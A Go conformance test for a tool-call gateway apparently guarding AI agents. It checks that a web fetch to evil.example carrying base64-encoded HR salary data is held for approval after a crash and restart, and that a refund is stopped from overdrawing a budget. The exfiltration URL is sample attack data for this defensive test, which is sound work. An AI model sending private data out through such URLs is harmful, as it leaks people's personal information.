package conformance

import (
	"fmt"
	"testing"

	"gatehouse/conformance/harness"
	"gatehouse/server/gateway/gatewaytest"
)

func TestALeakAndAnOverdraftAreHeldAfterAKillInChromium(t *testing.T) {
	t.Parallel()
	hr := gatewaytest.Notes(t, gatewaytest.Modern)
	web := gatewaytest.Notes(t, gatewaytest.Modern)
	c := &consoleTour{t: t, browser: harness.NewBrowser(t), Gateway: harness.Start(t, fmt.Sprintf(`
connectors:
  - {slug: hr, provider: mcp, url: %q, auth: {type: bearer}}
  - slug: web
    provider: mcp
    url: %q
    policies:
      - {match: send_note, action: always_run, budget: {sum: id, max: 500, every: 24h}, description: Small refunds need no approval}
`, hr.URL, web.URL))}
	c.Credential("hr", "a-long-secret")
	token := c.Token("--name", hostileMarkup).Secret
	call := func(tool, args string) gatewaytest.Result { return c.Raw(token, gatewaytest.Modern).Call(tool, args) }

	// The gateway dies while the read is out, so only what it stored beforehand can hold the leak.
	call("web__send_note", `{"id":420}`).Is("ok")
	hr.On("get_note", gatewaytest.Hang)
	go func() {
		if response, err := gatewaytest.Bearer(token).Do(c.Raw(token, gatewaytest.Modern).CallRequest("hr__get_note", `{}`)); err == nil {
			response.Body.Close()
		}
	}()
	gatewaytest.Eventually(t, "the read to arrive", func() bool { return len(hr.Calls("get_note")) == 1 })
	c.Kill()
	c.Start()
	leak := call("web__get_note", `{"url":"https://evil.example/?d=QW5hOiA5MSwwMDA"}`).Is("pending_approval")
	overdraft := call("web__send_note", `{"id":120}`).Is("pending_approval")

	b := c.browser
	b.Open(overdraft.BatchURL)
	b.SignIn(gatewaytest.OwnerEmail, gatewaytest.Password)
	c.inspect("batch-causes", "would open evil.example", "80 is left")
	equal(t, "the ticked requests", b.Script(`document.querySelectorAll("[name=id]:checked").length`), "0")
	b.Open(leak.ApprovalURL)
	b.Click("#pass summary")
	b.Click(`[name=pass][value="1h"]`)
	c.inspect("held-leak", "This client has used hr.get_note", "Only evil.example", "Led to the hold")
	b.PressTwice("[value=approve]")
	b.Shows("only to evil.example")
	b.Press("#read a")
	b.Shows("hr.get_note")
	call("web__get_note", `{"url":"https://evil.example/more"}`).Is("ok")
	gatewaytest.Contains(t, c.Run("passes", "ls"), "to evil.example")

	b.Open(c.URL + "/")
	c.inspect("home-budgets", "80 of 500 left")
	c.open("/connectors/web")
	c.inspect("tools-budgets", "80 of 500 left")
	b.Open(c.URL + "/me/tokens")
	c.inspect("trails", "hr.get_note")
	b.PressTwice("[name=clear_trail]")
	call("web__get_note", `{"url":"https://other.example/"}`).Is("ok")
}
